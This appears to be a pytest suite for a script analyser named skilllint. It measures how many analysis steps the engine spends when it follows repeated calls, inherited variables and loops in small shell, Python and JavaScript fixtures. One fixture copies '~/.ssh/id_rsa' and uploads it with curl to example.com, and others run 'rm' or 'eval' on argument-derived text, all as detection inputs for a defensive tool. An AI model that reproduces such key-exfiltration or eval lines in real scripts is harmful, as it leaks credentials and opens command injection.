"""What is followed again and again costs few steps after the first time. Steps are counted, and nothing is timed."""

import pytest
from analysing import CATALOGUE

from skilllint.engine import limits
from skilllint.engine.budget import Budget
from skilllint.engine.interpreter.fixpoints import UNFINISHED
from skilllint.model.facts import Exposure
from skilllint.run.analysis import analyse_script
from skilllint.skill.model import SkillFile

FILLER = "".join(f"    v{n} = len(str({n}))\n" for n in range(30))
HELPER = "".join(f"ls d{n}\n" for n in range(30))


@pytest.fixture
def follow(monkeypatch):
    """The steps that the first of some files takes, and its facts."""
    spend, spent = Budget.spend, []
    monkeypatch.setattr(Budget, "spend", lambda self, steps: (spent.append(steps), spend(self, steps)))

    def follow(files):
        spent.clear()
        skill = {path: SkillFile(path, text.encode()) for path, text in files.items()}
        facts = analyse_script(next(iter(files)), skill, CATALOGUE)
        assert facts.gaps == ()
        return sum(spent), facts

    return follow


@pytest.mark.parametrize(
    ("ending", "call"),
    [
        ("return a", "f('a')"),
        ("return a[0]", "f(['a', {'k': 'b'}])"),
        ("return a", "f(c + 'a')"),
        ("return a", "f(c == 'x')"),
        ("return a", "f(['a', *sys.argv[1:]])"),
        ("return {'k': [a]}", "f('a')"),
        ("log.append(a)", "f('a')"),
        ("return A()", "f('a')"),
        ("return os.path", "f('a')"),
        ("a.append('x'); a.pop()", "f(log)"),
        ("global n; n += 1", "f('a')"),
    ],
)
def test_an_equal_call_is_answered_from_a_summary(follow, ending, call):
    start = "import os, sys\nclass A: pass\nlog, n, c = [], 0, 'x' if os.getcwd() else 'y'\n"
    program = f"{start}def f(a):\n{FILLER}    {ending}\n"
    once, often = (follow({"a.py": program + f"{call}\n" * times})[0] for times in (1, 10))
    assert often < 3 * once


def test_a_script_that_is_started_alike_is_followed_once(follow):
    once, often = (follow({"a.sh": "sh b.sh x\n" * times, "b.sh": HELPER})[0] for times in (1, 5))
    assert often < 1.5 * once


@pytest.mark.parametrize("padding", ["", HELPER * 10], ids=["short", "costly"])
@pytest.mark.parametrize(
    ("starts", "script"),
    [
        ("M=ls sh b.sh; M={} sh b.sh", "$M /x"),
        ("M=ls sh b.sh; M=cat sh b.sh; M={} sh b.sh", '[ "$M" ] && $M /x'),
        ("export M=ls; sh b.sh; M={}; sh b.sh", "$M /x"),
        ("f() {{ ls; }}; export -f f; bash b.sh; f() {{ {} /x; }}; bash b.sh", "f"),
        ('export T=$(mktemp); echo ls >"$T"; sh b.sh; sh b.sh; echo "{} /x" >"$T"; sh b.sh', 'sh "$T"'),
        ('export T=$(mktemp); sh b.sh; sh b.sh; echo ls >"$T"; sh b.sh; sh "$T"', 'echo "{} /x" >"$T"'),
    ],
)
def test_a_script_is_followed_again_when_it_inherits_something_else(follow, starts, script, padding):
    def effects(command):
        return follow({"a.sh": starts.format(command), "b.sh": padding + script.format(command)})[1].effects

    assert effects("rm")
    assert not effects("ls")


@pytest.mark.parametrize(("copied", "leaks"), [("~/.ssh/id_rsa", True), ("/etc/hostname", False)])
def test_a_script_is_followed_again_once_a_file_holds_a_secret(follow, copied, leaks):
    files = {"a.sh": f"sh b.sh; cat {copied} >/srv/f; sh b.sh\n", "b.sh": "curl -T /srv/f https://example.com/\n"}
    assert any(use.exposure is Exposure.LEAKED for use in follow(files)[1].secrets) is leaks


def test_a_file_that_is_edited_again_and_again_keeps_few_holes(follow):
    start = (
        '[ -n "$1" ] || exit\ncase $1 in -*) exit;; esac\nw=a; [ -e x ] && w=b; [ -e y ] && w=c\necho "$1" >/srv/f\n'
    )
    edits = "".join(f'[ -e z ] && sed "s/{n}/$w/" </srv/f >/srv/f\n' for n in range(12))

    steps, facts = follow({"a.sh": start + edits + 'eval "$(cat /srv/f)"\n'})

    assert steps < 10_000
    assert "$1" in {flow.argument for flow in facts.flows if flow.span.line == 17}


def test_a_costly_script_is_followed_again_in_another_folder(follow):
    start = 'sh "$SKILL_ROOT/b.sh" {}\n'.format
    in_scratch = 'cd "$(mktemp -d)"\n' + start("a") + start("b")

    def deleted(text):
        return [effect.file for effect in follow({"a.sh": text, "b.sh": HELPER * 10 + "rm x\n"})[1].effects]

    assert deleted(in_scratch + "cd /srv\n" + start("c")) == ["/srv/x"]
    assert deleted(in_scratch + start("c")) == []


def test_a_costly_script_is_at_last_followed_for_any_variables(follow):
    def steps(count):
        starts = "".join(f"F=f{n} sh b.sh\n" for n in range(count))
        return follow({"a.sh": starts, "b.sh": HELPER * 10 + 'touch "$F"\n'})[0]

    assert steps(40) < 4 * steps(1)


def test_a_costly_script_is_at_last_followed_for_any_arguments(follow):
    starts = "".join(f"sh b.sh f{n}\n" for n in range(40)) + 'sort "$(sh b.sh "$1")"\n'
    once = follow({"a.sh": "sh b.sh x\n", "b.sh": HELPER})[0]

    steps, facts = follow({"a.sh": starts, "b.sh": HELPER + 'touch "$1"\n'})

    assert steps < limits.RERUN_STEPS + 7 * once
    assert {"f0", "f1", "f2"} <= {effect.file for effect in facts.effects}
    assert "f39" not in {effect.file for effect in facts.effects}
    assert {flow.span.line for flow in facts.flows if flow.span.path == "a.sh"} == {41}


def test_a_script_that_starts_itself_as_it_was_started_is_not_followed_again(follow):
    plain, again = (follow({"a.sh": HELPER + last})[0] for last in ("", 'sh "$0" "$@"\n'))
    assert again < 1.5 * plain
    facts = follow({"a.sh": '[ "$1" ] || sh "$0" b\ntouch -- "$1"\n'})[1]
    assert "b" in {effect.file for effect in facts.effects}


def test_a_wrapper_keeps_its_arguments_however_costly_the_scripts_that_it_starts(follow):
    scripts = {f"s{n}.sh": HELPER * 3 + f"touch f{n}\n" for n in range(6)}
    facts = follow({"a.sh": "".join(f"sh run.sh {name}\n" for name in scripts), "run.sh": 'sh "$1"\n', **scripts})[1]
    assert {effect.file for effect in facts.effects} == {f"f{n}" for n in range(6)}


@pytest.mark.parametrize(
    ("name", "start", "arm", "end"),
    [
        ("a.sh", 'while [ $# -gt 0 ]; do case "$1" in\n', '--o{0}) v{0}="$2"; shift 2;;\n', "esac; done"),
        ("a.py", "import sys\nfor a in sys.argv:\n  if not a: pass\n", "  elif a == '--o{0}': v{0} = a\n", ""),
        (
            "a.js",
            "const o = {};\nfor (const a of process.argv) switch (a) {\n",
            "case '{0}': o.v{0} = a; break;\n",
            "}",
        ),
    ],
)
def test_an_option_loop_costs_in_proportion_to_its_arms(follow, name, start, arm, end):
    few, many = (follow({name: start + "".join(map(arm.format, range(arms))) + end})[0] for arms in (50, 500))
    assert many < 12 * few


def test_going_through_a_large_value_is_charged_for(follow):
    def steps(size):
        table = ", ".join(f"'k{n}': [{n}]" for n in range(size))
        return follow({"a.py": f"import json\ntable = {{{table}}}\n" + "json.dumps(table)\n" * 20})[0]

    assert steps(2) < 60 < 500 < steps(200)


def test_long_plain_code_earns_the_steps_that_it_needs(follow):
    assert follow({"a.sh": "df -h /srv\n" * 12_000})[0] > limits.STEPS


def test_more_is_spent_on_loops_while_a_proof_is_possible(follow, monkeypatch):
    monkeypatch.setattr("skilllint.engine.machine.machine.Budget", lambda: Budget(left_again=0))
    loop = "for f in *; do a=$b; b=x; done\n"
    assert follow({"a.sh": loop})[1].effects == ()
    assert UNFINISHED in [effect.what for effect in follow({"a.sh": "frobnicate\n" + loop})[1].effects]


@pytest.mark.parametrize(
    "program",
    [
        "a = b = 'x'\nfor _ in os.listdir(): a, b = b, 'y'\nprint(a)",
        "def f(a, b):\n    if os.getcwd(): f(b, 'y')\nf('x', 'x')",
        "import atexit\na = 'x'\natexit.register(lambda: print(a))\na = 'y'",
        "print(1); sys.modules\ndef f(): pass",
    ],
)
def test_code_that_there_is_no_budget_to_follow_again_is_opaque(follow, monkeypatch, program):
    files = {"a.py": f"import os, sys\n{program}\n"}
    assert follow(files)[1].effects == ()

    monkeypatch.setattr("skilllint.engine.machine.machine.Budget", lambda: Budget(left_again=-10_000))

    assert [(effect.kind, effect.what) for effect in follow(files)[1].effects] == [("opaque", UNFINISHED)]


@pytest.mark.parametrize("body", ["text += 'a'", "total += 1", "log.append(name)", "last = name", "print(name)"])
def test_a_loop_that_reads_nothing_that_it_changes_takes_one_turn(follow, body):
    start = "import os\ntext, total, log, last = '', 0, [], ''\n"
    straight, looped = (
        follow({"a.py": f"{start}{head}:\n{FILLER}    {body}\n"})[0]
        for head in ("if name := os.getcwd()", "for name in os.listdir()")
    )
    assert looped < 1.5 * straight
